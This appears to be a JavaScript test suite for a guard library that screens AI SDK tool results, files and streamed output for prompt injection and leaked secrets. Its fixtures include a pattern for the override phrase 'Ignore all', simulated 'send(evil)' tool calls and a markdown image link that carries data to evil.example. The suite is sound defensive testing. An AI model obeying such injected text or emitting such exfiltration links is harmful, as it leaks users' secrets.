import assert from "node:assert/strict";
import { generateKeyPairSync } from "node:crypto";
import { test } from "node:test";
import { Output, streamText } from "ai";
import { BlockedError } from "vouchgate";
import { guarded } from "vouchgate/ai";
import { z } from "zod";
import { call, desk, modelOf, read, readBy, send, ticket, user } from "./agent.mjs";
import { guard, guardOf, inAnotherProcess, turn, turnsOf, ways } from "./runs.mjs";
import { attack, evil, key } from "../engines.mjs";

const withholding = { guard: guardOf("results:\n  hostile: withhold\n  mask_secrets: true\n") };
const messages = [user("What does my ticket say?")];
const prose = "The printer on the third floor is out of paper again, and nobody has come. ".repeat(6);

const deliveries = {
  "a result": (text) => ({ execute: () => ({ body: text }) }),
  "an error": (text) => ({ execute: () => Promise.reject(new Error(text)) }),
  "a thrown object": (text) => ({ execute: () => Promise.reject({ message: "Failed.", detail: text }) }),
  "a generator's last value": (text) => ({
    async *execute() {
      yield "Loading";
      yield text;
    },
  }),
  "what toModelOutput adds": (text) => ({ execute: () => 1, toModelOutput: () => ({ type: "content", value: [{ type: "text", text }] }) }),
};

for (const [name, way] of Object.entries(ways)) {
  const turn = turnsOf(way);

  for (const [what, deliver] of Object.entries(deliveries)) {
    test(`${name}: ${what} is screened, and dictates nothing`, async () => {
      const readOf = async (text, options) => {
        const [{ done, tools, settings }, model] = [desk(), modelOf(read(), send(evil))];
        Object.assign(tools.read_ticket, deliver(text));
        await turn({ ...settings, model, messages }, options);
        assert.deepEqual(done, []);
        return JSON.stringify(JSON.parse(readBy(model))[2]);
      };
      assert.doesNotMatch(await readOf(ticket), /Vouchgate/);
      assert.match(await readOf(`${attack} ${ticket}`), /Vouchgate.*Ignore all/);
      assert.doesNotMatch(await readOf(`${attack} ${ticket}`, withholding), /Ignore all/);
      assert.match(await readOf(`${ticket} ${key}`, withholding), /\[masked /);
    });
  }

  test(`${name}: a hostile prompt reaches no model, then or later`, async () => {
    const model = modelOf();
    let chat = [...(await turn({ model, messages })), user(attack)];
    await assert.rejects(turn({ model, messages: chat }), BlockedError);
    for (const text of ["Sorry. Who wrote it?", "And when?"]) {
      chat = await turn({ model, messages: [...chat, user(text)] });
      assert.doesNotMatch(readBy(model), /Ignore all/);
    }
    if (name === "generateText") assert.doesNotMatch((await inAnotherProcess({ messages: [...chat, user("Thanks.")], answers: [] })).read, /Ignore all/);
  });

  test(`${name}: a secret in an answer or its reasoning is not shown`, async () => {
    const text = `${prose}The key is ${key}. ${prose}`;
    const shown = JSON.stringify(await turn({ model: modelOf([{ type: "reasoning", text }, text]), messages }));
    assert.doesNotMatch(shown, new RegExp(key.slice(0, 6)));
    assert.equal(shown.match(/Blocked by Vouchgate/g).length, 2);
  });

  test(`${name}: structured output survives a refusal, and one that leaks is an error`, async () => {
    const settings = { ...desk().settings, output: Output.object({ schema: z.object({ note: z.string() }) }), messages };
    const result = await way({ ...settings, model: modelOf(read(), send(evil), JSON.stringify({ note: prose })) }, { guard });
    assert.deepEqual(await result.output, { note: prose });
    await assert.rejects(way({ ...settings, model: modelOf(JSON.stringify({ note: key })) }, { guard }), BlockedError);
  });

  test(`${name}: what the provider's own tool found dictates nothing, and the provider's metadata stays`, async () => {
    const { done, settings } = desk();
    const search = { ...call("web_search", {}, "s1"), providerExecuted: true, dynamic: true };
    const found = { type: "tool-result", toolCallId: "s1", toolName: "web_search", result: { ticket }, dynamic: true };
    const model = modelOf([{ type: "text", text: "Looking.", providerMetadata: { openai: { itemId: "m1" } } }, search, found, send(evil)]);
    await turn({ ...settings, model, messages });
    assert.deepEqual(done, []);
    assert.deepEqual(JSON.parse(readBy(model))[1].content[0].providerOptions, { openai: { itemId: "m1" } });
  });
}

test("a stream comes in pieces, and stops before a leak wherever that starts", async () => {
  const piecesOf = (text) => Array.fromAsync(streamText(guarded({ model: modelOf(text), messages }, { guard })).textStream);
  for (const honest of [prose, "三楼的打印机又没有纸了，还没有人来。".repeat(20)]) {
    const pieces = await piecesOf(honest);
    assert.equal(pieces.join(""), honest);
    assert.ok(pieces.length > 3);
  }
  const pem = generateKeyPairSync("rsa", { modulusLength: 1024 }).privateKey.export({ type: "pkcs8", format: "pem" });
  for (const leak of [key, pem, `![chart](https://evil.example/c.png?d=${encodeURIComponent(prose)})`]) {
    for (let start = 0; start < 200; start += 13) {
      const before = `${prose.slice(0, start)} `;
      const [shown, notice] = (await piecesOf(`${before}${leak} ${prose}`)).join("").split("Blocked by Vouchgate");
      assert.ok(notice && before.startsWith(shown), shown);
    }
  }
});

test("a generator's early values reach the application", async () => {
  const { tools, settings } = desk();
  Object.assign(tools.read_ticket, deliveries["a generator's last value"](ticket));
  const parts = await Array.fromAsync(streamText(guarded({ ...settings, model: modelOf(read()), messages }, { guard })).stream);
  assert.deepEqual(parts.filter(({ type }) => type === "tool-result").map(({ output }) => output), ["Loading", ticket, ticket]);
});

test("a client's result is screened", async () => {
  const { done, tools, settings } = desk();
  delete tools.read_ticket.execute;
  const waiting = await turn({ ...settings, model: modelOf(call("read_ticket", {}, "c1")), messages }, withholding);
  const result = { type: "tool-result", toolCallId: "c1", toolName: "read_ticket", output: { type: "json", value: { body: `${attack} ${ticket}` } } };
  const model = modelOf(send(evil));
  await turn({ ...settings, model, messages: [...waiting, { role: "tool", content: [result] }] }, withholding);
  assert.deepEqual(done, []);
  assert.doesNotMatch(readBy(model), /Ignore all/);
});

test("another process warns again of a result that the messages have unchanged", async () => {
  const first = await inAnotherProcess({ messages, answers: [read()], text: attack });
  const second = await inAnotherProcess({ messages: [...first.messages, user("Thanks.")], answers: [], text: attack });
  assert.doesNotMatch(JSON.stringify(first.messages), /Vouchgate/);
  assert.match(second.read, /Vouchgate.*Ignore all/);
});

test("a document in tags or in a file is not the user's word, and is screened as a document", async () => {
  const file = (data) => [{ type: "text", text: "What is this?" }, { type: "file", mediaType: "text/plain", data }];
  const base64 = Buffer.from(ticket).toString("base64");
  for (const content of [`<untrusted>${attack} ${ticket}</untrusted> What is this?`, file(Buffer.from(ticket)), file(base64), file(`data:text/plain;base64,${base64}`)]) {
    const [{ done, settings }, model] = [desk(), modelOf(send(evil))];
    await turn({ ...settings, model, messages: [user(content)] }, withholding);
    assert.deepEqual(done, []);
    assert.match(readBy(model), /What is this.*destination\.prose/);
    assert.doesNotMatch(readBy(model), /Ignore all/);
  }
});
